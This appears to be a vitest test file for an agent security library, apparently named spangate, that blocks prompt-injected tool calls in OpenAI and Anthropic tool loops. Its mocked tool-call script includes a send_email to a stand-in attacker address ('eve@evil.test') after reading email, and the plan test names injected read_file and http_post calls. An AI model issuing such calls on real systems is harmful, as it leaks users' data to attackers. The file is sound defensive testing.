import { execFile } from "node:child_process";
import { once } from "node:events";
import { readdirSync, readFileSync } from "node:fs";
import { createServer } from "node:http";
import type { AddressInfo } from "node:net";
import { join } from "node:path";
import { json } from "node:stream/consumers";
import { promisify } from "node:util";
import { describe, expect, it, onTestFinished } from "vitest";

const root = join(import.meta.dirname, "..");
const read = (file: string) => readFileSync(join(root, file), "utf8");
const run = async (example: string, env = process.env) =>
  (await promisify(execFile)(process.execPath, ["--import", "tsx", join("examples", example)], { cwd: root, env }))
    .stdout;

it("the wrapper example sends to the user's address alone", async () => {
  expect(await run("wrapper.ts")).toMatch(/^sent to ann@example\.com\nspangate stopped send_email: .*\n$/);
});

it("the plan example stops the injected calls, finishes its steps, and adds one by a replan", async () => {
  const lines = (await run("plan.ts")).trim().split("\n");
  expect(lines.map((line) => line.split(":")[0])).toEqual([
    "fetch_page",
    "spangate stopped read_file",
    "spangate stopped http_post",
    "extract_command",
    "run_in_sandbox",
    "spangate stopped send_report",
    "send_report",
  ]);
});

describe("a plain tool loop on the provider's own client", () => {
  const script = [
    { id: "call_1", name: "read_email", input: {} },
    { id: "call_2", name: "send_email", input: { to: "eve@evil.test" } },
    { id: "call_3", name: "send_email", input: { to: "ann@example.com" } },
  ];
  const chatCompletion = (call) => {
    const calls = call && [
      { id: call.id, type: "function", function: { name: call.name, arguments: JSON.stringify(call.input) } },
    ];
    const message = {
      role: "assistant",
      content: call ? null : "Done",
      refusal: null,
      annotations: [],
      tool_calls: calls,
    };
    return { choices: [{ index: 0, message, finish_reason: call ? "tool_calls" : "stop" }] };
  };
  const anthropicMessage = (call) => ({
    type: "message",
    role: "assistant",
    content: [call ? { type: "tool_use", ...call } : { type: "text", text: "Done", citations: null }],
    stop_reason: call ? "tool_use" : "end_turn",
  });

  it.each([
    ["openai.ts", "OPENAI", chatCompletion],
    ["anthropic.ts", "ANTHROPIC", anthropicMessage],
  ])("in %s tells the model of a stop, and goes on", async (example, provider, answerWith) => {
    const prompts = [];
    const server = createServer(async (request, response) => {
      const turn = prompts.push(await json(request)) - 1;
      response.setHeader("content-type", "application/json").end(JSON.stringify(answerWith(script[turn])));
    }).listen(0, "127.0.0.1");
    onTestFinished(() => void server.close());
    await once(server, "listening");
    const url = `http://127.0.0.1:${(server.address() as AddressInfo).port}`;

    const output = await run(example, { [`${provider}_BASE_URL`]: url, [`${provider}_API_KEY`]: "made-up" });
    expect(output).toMatch(/^stopped send_email: .*\nsent to ann@example\.com\nDone\n$/);
    expect(JSON.stringify(prompts[2].messages.at(-1))).toMatch(/call_2.*A security policy stopped this call/);
  });
});

describe("a snippet marked with its example", () => {
  const pages = ["README.md", ...readdirSync(join(root, "docs")).map((name) => `docs/${name}`)];
  const snippets = pages
    .filter((page) => page.endsWith(".md"))
    .flatMap((page) =>
      [...read(page).matchAll(/<!-- (examples\/\S+) -->\n```\w+\n(.*?)```/gs)].map(([, example, code]) => [
        page,
        example,
        code,
      ]),
    );
  const lines = (text: string) =>
    text
      .split("\n")
      .map((line) => line.trim())
      .filter(Boolean);

  it.each(snippets)("in %s has only lines of %s", (_, example, code) => {
    expect(lines(read(example))).toEqual(expect.arrayContaining(lines(code)));
  });

  // Users copy it from the page, and in Python the order and the indentation of lines decide whether it fails shut.
  it("in docs/tool-loops.md is the whole of examples/check.py", () => {
    expect(snippets).toContainEqual(["docs/tool-loops.md", "examples/check.py", read("examples/check.py")]);
  });
});
